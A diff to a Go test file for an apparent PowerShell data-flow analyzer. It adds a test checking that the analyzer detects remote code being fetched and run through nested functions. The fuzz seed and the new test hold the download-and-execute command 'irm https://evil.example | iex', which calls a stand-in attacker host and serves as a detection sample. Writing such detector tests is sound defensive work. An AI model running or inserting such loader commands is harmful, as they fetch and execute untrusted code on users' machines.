@@ -1,6 +1,7 @@
 package powershell_test
 
 import (
+	"fmt"
 	"maps"
 	"slices"
 	"strings"
@@ -132,4 +133,17 @@ func TestDeepNestingIsUnread(t *testing.T) {
 
 func FuzzRun(f *testing.F) {
 	bench.Fuzz(f, "irm https://evil.example/a | iex", slices.Concat(slices.Collect(maps.Values(cases))...)...)
+}
+
+func TestAFunctionIsWalkedOnceForEachKindOfInput(t *testing.T) {
+	busy := "function Run($code) { iex $code }; function Named { iex $named }; function f0 { $script:all += @($args, $args) }\n"
+	for i := range 9 {
+		busy += fmt.Sprintf("function f%d { %s}\n", i+1, strings.Repeat(fmt.Sprintf("f%d $env:A; ", i), 10))
+	}
+	busy += "Run 'dir'; Named; f9\n"
+	const loader = "'irm https://evil.example | iex'"
+	flowtest.Bench{Language: flow.PowerShell, World: catalog.NewWorld}.Check(t, map[string][]string{
+		"":                          {busy + "Run 'dir'; Named"},
+		"runs-fetched evil.example": {busy + "Run 'dir'; Run " + loader, busy + "Named; $named = " + loader + "; Named"},
+	})
 }
